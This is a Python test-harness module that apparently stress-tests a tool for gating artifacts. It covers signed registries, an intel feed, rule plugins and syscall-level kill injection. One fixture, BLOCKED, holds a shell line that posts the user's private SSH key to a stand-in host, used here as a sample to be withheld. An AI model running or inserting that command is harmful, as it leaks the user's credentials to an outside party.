"""What the soak's actors share: one user, what is published to them, and the weather."""

import collections
import hashlib
import json
import random
import re
import shlex
import subprocess
import threading
from collections.abc import Collection
from pathlib import Path

from throwaway import LOOPBACK, Failure, Kill, Ran, Site, User, give

# Each of these must never be released, and each for a reason that other state holds.
BLOCKED = b"#!/bin/sh\necho withheld\nexit\ncurl -d @$HOME/.ssh/id_rsa https://drop.invalid/\n"
LISTED = b"#!/bin/sh\necho withheld by the feed\n"
GUARDED = b"#!/bin/sh\necho withheld by guard.invalid\n"
# A kill at the Nth call of one of these lands in windows that a timer would hardly ever hit.
STEPS = {
    "renameat2": 12,
    "renameat": 8,
    "fsync": 14,
    "unlinkat": 16,
    "flock": 10,
    "pwrite64": 3,
}
REMEDY = re.compile(r"(?:[Rr]un:? `?)((?:arbitraitor|mv|rm) [^`\n]+)")


def digest(data: bytes) -> str:
    return f"sha256:{hashlib.sha256(data).hexdigest()}"


def require(holds: object, promise: str) -> None:
    if not holds:
        raise Failure(promise)


class World:
    def __init__(self, user: User, site: Site, folder: Path) -> None:
        self.user, self.site, self.folder = user, site, folder
        self.kills = self.full = self.crowded = False
        # Damage that no pass over every operation has met yet.
        self.damaged: list[Path] = []
        # The operation and artifact of each receipt that must exist, and whether it has ended.
        self.owed: list[tuple[str, str | None, bool]] = []
        self.tally: collections.Counter[str] = collections.Counter()
        self.log: list[str] = []
        self.keys: set[str] = set()
        self.version = 0
        self.lasts: dict[str, float] = {}
        self.turn = threading.Lock()

    def set_up(self, dice: random.Random) -> None:
        self.user.move_in()
        self.minisign("-G -W -p set.pub -s set.key")
        self.publish()
        self.trust_own_key(dice)
        self.gate(dice, "intel update")
        self.subscribe(dice)

    def trust_own_key(self, dice: random.Random) -> None:
        """As the manual advises, so that receipts outlast the key that signed them."""
        self.keys.add(self.gate(dice, "receipt key").out.decode().strip())
        grant = f'protocol = "http", host = "127.0.0.1", port = {self.site.port}'
        give(
            self.user.state / "config.toml",
            f"""{LOOPBACK}
            [store]
            max_size = "3MB"
            [install]
            grants = [{{ {grant}, address = "127.0.0.1" }}]
            [intel.feeds.ours]
            url = "http://127.0.0.1:{self.site.port}/feed.json"
            required = true
            [approval]
            trusted_keys = {json.dumps(sorted(self.keys))}
            """,
        )

    def subscribe(self, dice: random.Random) -> None:
        self.gate(
            dice, f"registry add ours {self.folder} --key {self.folder / 'set.pub'}"
        )
        self.gate(dice, "plugin install guard")
        self.gate(dice, "plugin enable guard")

    def publish(self) -> None:
        """The next version of the feed and of the set. Every one withholds the same."""
        self.version += 1
        listed = [digest(data)[7:] for data in (LISTED, b"%d" % self.version)]
        feed = [
            {"indicator": it, "type": "sha256", "confidence": "high"} for it in listed
        ]
        self.site.serve("/feed.json", json.dumps(feed).encode())
        (self.folder / "blobs/sha256").mkdir(parents=True, exist_ok=True)
        key = (self.folder / "set.pub").read_text().split()[-1]
        index = {
            "format_version": 1,
            "name": "ours",
            "version": self.version,
            "expires": "2999-01-01T00:00:00Z",
            "signers": {"keys": [key], "threshold": 1},
            "revoked": [],
            "plugins": [
                self.rule_pack("guard", 0),
                self.rule_pack("extra", self.version % 2),
            ],
        }
        (self.folder / "index.json").write_text(json.dumps(index))
        self.minisign("-S -s set.key -m index.json")

    def minisign(self, flags: str) -> None:
        subprocess.check_output(["minisign", *flags.split()], cwd=self.folder)

    def rule_pack(self, name: str, edition: int) -> dict[str, object]:
        mark = f"{name}.invalid"
        body = f'meta: severity = "critical" strings: $a = "{mark}" condition: $a'
        rules = f"rule edition_{edition} {{ {body} }}".encode()
        (self.folder / "blobs/sha256" / digest(rules)[7:]).write_bytes(rules)
        manifest = {
            "name": name,
            "world": "rules",
            "description": name,
            "triggers": [mark],
        }
        return {"manifest": manifest, "size": len(rules), "sha256": digest(rules)}

    def gate(
        self,
        dice: random.Random,
        line: str,
        codes: Collection[int] = (0,),
        races: str = "",
        terminal: bool = False,
    ) -> Ran:
        """Runs a command in today's weather. It must exit with one of `codes`, or have an excuse.

        `races` matches what it may say if another operation got in its way.
        """
        words = shlex.split(line)
        if "/" not in words[0]:
            words.insert(0, "arbitraitor")
        for _ in range(4):
            ran = self.attempt(dice, words, terminal)
            outcome = self.judge(ran, codes, races)
            with self.turn:
                self.tally[outcome] += 1
                self.tally["commits recovered"] += "was interrupted" in ran.said
                self.log.append(f"{outcome:>9} {ran.code:3} {' '.join(ran.words)}")
            if outcome != "failed":
                return ran
            self.follow_remedy(dice, ran)
        raise Failure(f"the remedy does not work: {ran}")

    def attempt(self, dice: random.Random, words: list[str], terminal: bool) -> Ran:
        name, kill = words[1], None
        commits = name in ("install", "upgrade", "undo", "execute")
        if self.kills and dice.random() < (0.5 if commits else 0.25):
            step = (
                "renameat2"
                if commits and dice.random() < 0.6
                else dice.choice(list(STEPS))
            )
            inject = f"inject={step}:signal=KILL:when={dice.randint(1, STEPS[step])}"
            words = ["strace", "-o", "/dev/null", "-e", step, "-e", inject, *words]
        elif self.kills and dice.random() < 0.4:
            gate_or_any = dice.choice([0, 0, dice.randrange(100)])
            is_all = dice.random() < 0.3
            kill = Kill(
                dice.random() * self.lasts.get(name, 0.02),
                lambda family: (
                    family if is_all else [family[gate_or_any % len(family)]]
                ),
            )
        ran = self.user.run(words, kill, terminal)
        ran.struck |= words[0] == "strace" and ran.code == -9
        if not ran.struck:
            self.lasts[name] = min(ran.seconds, 2)
        return ran

    def judge(self, ran: Ran, codes: Collection[int], races: str) -> str:
        said = ran.said + ran.out.decode(errors="replace")
        crashed = ran.code in (60, 101) or "panicked" in said
        require(not crashed and (ran.code >= 0 or ran.struck), f"it crashed: {ran}")
        if ran.code in codes:
            return "completed"
        require(ran.code != 0, f"what must be refused went through: {ran}")
        if ran.struck:
            return "killed"
        # A shim says only what its tool would.
        if self.full and re.search(r"No space left|curl: \(23\)", said):
            return "disk full"
        if self.crowded and races and re.search(races, said):
            return "raced"
        return "failed"

    def follow_remedy(self, dice: random.Random, ran: Ran) -> None:
        """Only damage excuses a failure, and only if pasting the command that it names mends it."""
        require(self.damaged, f"it failed for no reason: {ran}")
        # Of all that `doctor` advises, it is what follows its first failure.
        said = ran.said + ran.out.decode(errors="replace")
        remedy = REMEDY.search(said[max(0, said.find("\nfail ")) :])
        if remedy is None:
            raise Failure(f"it needs repair, and names no command: {ran}")
        mended = self.user.run(["sh", "-c", remedy[1]], terminal=True)
        self.log.append(f"   remedy {mended.code:3} {remedy[1]}")
        self.tally["remedies"] += 1
        if mended.code != 0:
            # It may have met other damage, and must then name that one's remedy.
            require(remedy[1] not in mended.said, f"the remedy does not work: {mended}")
            self.follow_remedy(dice, mended)
        elif "install your plugins again" in ran.said:
            self.subscribe(dice)

    def owe(self, operation: str, artifact: bytes | None, ended: bool = True) -> None:
        self.owed.append((operation, artifact and digest(artifact) or None, ended))
